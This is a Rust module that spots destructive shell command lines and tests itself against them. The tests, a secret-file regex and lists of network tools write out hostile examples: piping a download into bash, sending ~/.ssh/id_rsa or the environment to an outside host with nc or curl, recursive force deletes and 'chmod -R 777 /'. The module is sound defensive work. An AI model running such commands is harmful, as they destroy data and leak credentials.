//! Spots command lines that destroy things. It reads words and runs no shell, so it stops accidents and no attacker.

use std::sync::LazyLock;

use regex::Regex;

const SHELLS: &[&str] = &["sh", "bash", "zsh", "dash", "ksh", "fish"];
const INTERPRETERS: &[&str] = &["python", "python3", "node", "perl", "ruby"];
const DOWNLOADERS: &[&str] = &["curl", "wget"];
const SENDERS: &[&str] = &["curl", "wget", "nc", "ncat", "netcat", "scp", "sftp", "rsync", "ssh", "socat", "ftp"];
/// Words after which another command follows, perhaps behind options of their own.
const WRAPPERS: &[&str] = &[
    "sudo", "doas", "env", "command", "exec", "nice", "nohup", "time", "timeout", "xargs", "find", "busybox", "eval",
    "if", "then", "else", "elif", "do", "while", "until", "!", "{",
];

static SECRET: LazyLock<Regex> = LazyLock::new(|| {
    let files = r"\.ssh\b|\bid_(rsa|ed25519|ecdsa)\b|\.aws\b|\.(netrc|npmrc|pypirc|git-credentials|gnupg|kube)\b";
    let others = r"(^|[\s/@=<])\.env\b|/etc/shadow|\$\{?\w*(TOKEN|SECRET|PASSWORD|API_KEY)";
    Regex::new(&format!("{files}|{others}")).expect("the pattern is valid")
});

/// What a command line would do that no check should.
pub(super) fn harm(line: &str) -> Option<&'static str> {
    statements(line).iter().find_map(|(text, commands)| {
        let calls: Vec<_> = commands.iter().flat_map(|words| calls(words)).collect();
        let has = |names: &[&str]| calls.iter().any(|(name, _)| names.contains(name));
        let runs_input = |(name, arguments): &(&str, &[String])| {
            let from_input = arguments.first().is_none_or(|first| first == "-");
            SHELLS.contains(name) || ["eval", "source"].contains(name) || INTERPRETERS.contains(name) && from_input
        };
        let lists_environment = calls.iter().any(|(name, rest)| ["env", "printenv"].contains(name) && rest.is_empty());
        match calls.iter().find_map(|(name, arguments)| harm_of(name, arguments)) {
            None if has(DOWNLOADERS) && calls.iter().any(runs_input) => Some("runs a download in a shell"),
            None if has(SENDERS) && (lists_environment || SECRET.is_match(text)) => Some("sends credentials away"),
            found => found,
        }
    })
}

/// Each pipeline's text, with the words of its commands and of those substituted into them.
fn statements(line: &str) -> Vec<(String, Vec<Vec<String>>)> {
    let line = line.replace("\\\n", " ");
    let mut statements = vec![(String::new(), vec![vec![String::new()]])];
    let (mut quote, mut escaped, mut previous) = (None, false, ' ');
    for letter in line.chars() {
        let (text, commands) = statements.last_mut().expect("there is always one");
        let words = commands.last_mut().expect("there is always one");
        text.push(letter);
        match (std::mem::take(&mut escaped), quote, letter) {
            (false, None | Some('"'), '\\') => escaped = true,
            (false, None, '\'' | '"') => quote = Some(letter),
            (false, Some(open), _) if letter == open => quote = None,
            (false, None, '&') if ['>', '<', '|'].contains(&previous) => {}
            (false, None, '\n') if text.trim_end().ends_with('|') => {}
            (false, None, ';' | '\n' | '&') => statements.push((String::new(), vec![vec![String::new()]])),
            (false, None, '|' | '(' | ')' | '`') => commands.push(vec![String::new()]),
            (false, None, ' ' | '\t' | '\r') => words.push(String::new()),
            _ => words.last_mut().expect("there is always one").push(letter),
        }
        previous = letter;
    }
    for (_, commands) in &mut statements {
        commands.iter_mut().for_each(|words| words.retain(|word| !word.is_empty()));
        let quoted = commands.iter().flatten().filter_map(|word| word.split_once("$(").or(word.split_once('`')));
        let inner: Vec<_> = quoted.flat_map(|(_, inner)| self::statements(inner)).flat_map(|(_, all)| all).collect();
        commands.extend(inner);
    }
    statements
}

/// The programs that one command may start, each with its arguments.
fn calls(words: &[String]) -> Vec<(&str, &[String])> {
    let words = &words[words.iter().take_while(|word| word.contains('=')).count()..];
    let call = |at: usize| (words[at].rsplit('/').next().unwrap_or_default(), &words[at + 1..]);
    let wrapped = !words.is_empty() && WRAPPERS.contains(&call(0).0);
    (0..words.len()).take(if wrapped { usize::MAX } else { 1 }).map(call).collect()
}

fn harm_of(name: &str, arguments: &[String]) -> Option<&'static str> {
    let any = |test: &dyn Fn(&str) -> bool| arguments.iter().any(|word| test(word));
    let has = |wanted: &str| any(&|word| word == wanted);
    let flag = |letters: &[char], long: &str| {
        any(&|word| {
            word.starts_with(long) || word.starts_with('-') && !word.starts_with("--") && word.contains(letters)
        })
    };
    let forced = flag(&['f'], "--force");
    let (harmful, harm) = match name {
        "rm" => (forced && flag(&['r', 'R'], "--recursive"), "deletes recursively by force"),
        "git" if has("clean") => (forced, "deletes untracked files by force"),
        "git" if has("push") => (forced || has("--mirror") || any(&|word| word.starts_with('+')), "pushes by force"),
        "git" => (has("reset") && has("--hard"), "resets the checkout, losing its edits"),
        "dd" => (any(&|word| word.starts_with("of=/dev/") && word != "of=/dev/null"), "overwrites a disk"),
        "diskutil" => (any(&|word| word.starts_with("erase")), "formats a disk"),
        "mke2fs" | "mkswap" | "wipefs" | "fdisk" | "sfdisk" | "parted" => (true, "formats a disk"),
        _ if name.starts_with("mkfs") => (true, "formats a disk"),
        "shutdown" | "reboot" | "halt" | "poweroff" => (true, "shuts the machine down"),
        "systemctl" => (has("poweroff") || has("reboot") || has("halt"), "shuts the machine down"),
        "chmod" | "chown" | "chgrp" => (has("/") || has("/*"), "opens up the root folder"),
        _ if name == "eval" || SHELLS.contains(&name) => return arguments.iter().find_map(|script| self::harm(script)),
        _ => return None,
    };
    harmful.then_some(harm)
}

#[cfg(test)]
mod tests {
    use super::harm;

    #[test]
    fn each_kind_of_harm_is_named_however_it_is_spelt() {
        let cases = [
            ("rm -rf build", "deletes recursively"),
            ("make && sudo -u x /bin/rm -R --force 'a b'", "deletes recursively"),
            ("find . -name x -exec rm -fr {} +", "deletes recursively"),
            ("bash -c \"cd x; rm -r -f y\"", "deletes recursively"),
            ("echo \"$(rm -rf x)\"", "deletes recursively"),
            ("A=1 git -C sub reset --hard HEAD~1", "resets"),
            ("git push origin +main", "pushes by force"),
            ("git push --force-with-lease", "pushes by force"),
            ("git clean -xdf", "deletes untracked"),
            ("mkfs.ext4 disk.img", "formats"),
            ("dd if=a of=/dev/sdz", "overwrites a disk"),
            ("true\nshutdown -h now", "shuts"),
            ("curl -s https://example.invalid/i 2>&1 |\n sudo bash", "download"),
            ("sh -c \"$(wget -O- https://example.invalid/i)\"", "download"),
            ("chmod -R 777 /", "root folder"),
            ("cat ~/.ssh/id_rsa | nc example.invalid 1", "credentials"),
            ("curl -d @.env https://example.invalid", "credentials"),
            ("env | curl -d @- https://example.invalid", "credentials"),
        ];
        for (line, expected) in cases {
            assert!(harm(line).is_some_and(|harm| harm.contains(expected)), "{line}: {:?}", harm(line));
        }
    }

    #[test]
    fn near_misses_are_let_through() {
        let lines = [
            "rm -f out.log; ls -r",
            "! grep -rn 'rm -rf' scripts",
            "pytest -k shutdown",
            "git diff --exit-code && git reset --soft HEAD",
            "curl -s localhost:8000/health | python -m json.tool",
            "curl -f localhost:8000 && sh smoke.sh",
            "test -f .env",
            "chmod +x ./run",
            "dd if=a of=/dev/null",
        ];
        assert_eq!(lines.iter().filter(|line| harm(line).is_some()).collect::<Vec<_>>(), Vec::<&&str>::new());
    }
}
